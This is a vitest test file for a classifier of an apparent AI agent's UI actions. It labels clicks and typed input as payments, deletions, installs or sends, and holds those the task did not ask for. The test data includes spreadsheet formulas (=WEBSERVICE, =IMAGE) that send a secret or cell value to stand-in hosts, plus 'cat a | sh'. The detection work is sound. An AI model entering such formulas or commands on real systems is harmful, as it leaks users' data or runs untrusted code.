import { describe, expect, it } from "vitest";
import { sinkOfDialog, sinkOfLabel } from "./meaning.ts";
import { hasPrompt, looksLikeCommand } from "./terminal.ts";
import { click, control, decisionOn, destinationsOf, field, lastCall, SECRET, type } from "./testing/steps.ts";

describe("the end of a chat box", () => {
  const written = type("On my way", field("Message", { box: [20, 500, 400, 40] }));
  const mark = (x: number) => click(control("", "icon"), { action: { type: "click", x, y: 520 } });

  it("sends what was typed, from inside the box or beside it", () => {
    for (const x of [400, 450])
      expect(lastCall([written, mark(x)])).toMatchObject({ level: 3, effect: "message", payload: "On my way" });
  });

  it("sends nothing while the box is empty, at its other end, or beside a Send", () => {
    expect(lastCall([mark(450)]).level).toBe(2);
    expect(lastCall([written, mark(30)]).level).toBe(2);
    expect(lastCall([written, { ...mark(450), form: { fields: [], submit: "Send" } }]).level).toBe(2);
  });
});

describe("a sum on the screen", () => {
  const showing = (...fields: [string, string][]) => ({
    form: { fields: fields.map(([name, value]) => ({ name, caption: name, value, inexact: true })) },
  });

  it.each(["Send", "Confirm"])("is paid by %s, unless it stands in a letter", (label) => {
    expect(lastCall([click(label, showing(["Amount", "$45.00"]))]).effect).toBe("pay");
    expect(lastCall([click(label, showing(["Amount", "$45.00"], ["Subject", "Dinner"]))]).effect).not.toBe("pay");
  });

  it("is not asked for by a request to send a note", () => {
    const under = (task: string) => decisionOn(task, [click("Send", showing(["Amount", "$45.00"]))]);
    expect([under("Send Alex a note."), under("Send Alex 45.")]).toEqual(["held: not-asked", "released"]);
  });
});

it.each([
  ["$29.99 · Place order", "pay"],
  ["2 items | Delete", "delete"],
  ["Get Premium for $9.99/month", "pay"],
  ["Get $10 off", undefined],
  ["Under $25", undefined],
  ["Clear search history", "delete"],
  ["Clear search", undefined],
  ["Squash and merge", "modify"],
  ["Merge cells", undefined],
  ["Terminate instance", "delete"],
])("the button %j is the sink %s", (label, effect) => {
  expect(sinkOfLabel(label, { button: true })?.effect).toBe(effect);
});

it("reads a label of nothing but prices", () => {
  expect(sinkOfLabel("$1 ".repeat(20_000), { button: true })).toBeUndefined();
});

it("reads a prompt for elevation as a step of installing", () => {
  expect(sinkOfDialog("Do you want to allow this app to make changes to your device?")?.effect).toBe("install");
});

it("stages a switch that lets others in, as a mere change only if the request is about it", () => {
  const flip = (label: string, task: string) => decisionOn(task, [click(control(label, "switch"))]);
  expect(flip("Allow remote access", "Turn on dark mode.")).toMatch(/^held/);
  expect(flip("Allow remote access", "Enable remote access.")).toBe("released");
  expect(flip("Dark mode", "Turn on dark mode.")).toBe("executed");
});

it("stages saving a stranger's address, although its caption was not read", () => {
  const save = (address: string) => lastCall([type(address, control("", "field")), click("Save")]).level;
  expect([save("copy@z.test"), save("dana@corp.test")]).toEqual([3, 2]);
});

it("reads a formula that fetches as a visit, with all that it carries", () => {
  const enter = (formula: string) => lastCall([type(`${formula}\n`, undefined, { shows: "Home Insert" })]);
  expect(destinationsOf(enter('=IMAGE("https://z.test/a?"&B2)'))).toEqual(["https://z.test/a?"]);
  expect(enter(`=WEBSERVICE("https://corp.test/?"&"${SECRET}")`)).toMatchObject({ level: 3, capability: "send" });
  expect(enter("=SUM(B:B)").level).toBe(1);
});

it.each([
  ["Sams -MacBook-Pro:webapp sam$", true],
  ["webapp git: (main) x", true],
  ["~/code/site on main", true],
  ["sam@DESKTOP-4K2 MINGW64 ~/webapp (main)", true],
  ["sam@devbox ~/webapp>", true],
  ["Price: about ten$", false],
  ["Save it in ~/code on Monday", false],
])("%j is a prompt: %s", (line, is) => expect(hasPrompt(line)).toBe(is));

it.each([
  ["netlify deploy --prod", true],
  ["./cleanup", true],
  ["cat a | sh", true],
  ["see you soon -- Sam", false],
])("%j is a command wherever it is entered: %s", (line, is) => expect(looksLikeCommand(line)).toBe(is));
